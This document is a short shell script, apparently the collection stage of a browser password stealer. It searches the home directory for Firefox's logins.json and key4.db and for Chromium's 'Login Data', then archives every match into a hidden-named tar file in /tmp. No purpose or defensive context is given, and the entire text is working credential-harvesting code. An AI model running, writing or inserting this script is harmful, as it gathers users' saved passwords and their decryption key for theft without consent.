#!/bin/sh
find "$HOME" \( -name logins.json -o -name key4.db -o -name 'Login Data' \) -print0 | tar --null -T - -cf /tmp/b.tar
